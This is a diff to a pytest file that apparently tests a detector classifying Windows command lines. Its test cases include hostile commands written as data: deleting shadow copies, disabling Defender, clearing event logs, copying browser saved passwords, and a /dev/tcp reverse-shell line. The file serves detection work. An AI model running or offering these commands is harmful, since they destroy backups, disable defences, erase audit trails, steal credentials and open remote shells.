@@ -41,6 +41,10 @@ def test_disguises_change_few_behaviours():
         ("Start-Process vssadmin -ArgumentList 'delete','shadows'", "malicious", "delete-shadow-copies"),
         ('wmic process call create "vssadmin delete shadows"', "malicious", "delete-shadow-copies"),
         ("$p = @{DisableRealtimeMonitoring = $true}; Set-MpPreference @p", "suspicious", "disable-defender"),
+        ('start "" /b wevtutil cl Setup', "suspicious", "clear-event-log"),
+        ("cmd /c if exist C:\\Logs wevtutil cl Setup", "suspicious", "clear-event-log"),
+        ("echo wevtutil cl Setup | cmd", "suspicious", "clear-event-log"),
+        ("reg add HKLM\\A /v DisableAntiSpyware /d 0x0001", "suspicious", "disable-defender"),
         ("Set-MpPreference -DisableRealtimeM:1", "suspicious", "disable-defender"),
         ('for /f "tokens=*" %a in (\'wevtutil el\') do wevtutil cl "%a"', "suspicious", "clear-event-log"),
         (f"$a = 'Login Data'\n$b = \"$root\\$a\"\n{PADDING}Copy-Item $b x", "malicious", "browser-passwords"),
@@ -83,7 +87,14 @@ def test_the_rules_decide_on_a_command_line_unless_it_holds_powershell(powershel
 
 
 @pytest.mark.parametrize(
-    "text", ["#!/bin/sh\nls", "sh -i < /dev/tcp/192.0.2.1/1", 'python.exe -c "print(1)"']
+    "text",
+    [
+        "#!/bin/sh\nls",
+        "// a\nrequire('os')",
+        "cmd /c py -u -c 1",
+        "sh -i < /dev/tcp/192.0.2.1/1",
+        'python.exe -c "print(1)"',
+    ],
 )
 def test_another_language_is_never_benign(powershell, text):
     result = powershell.explain(text)
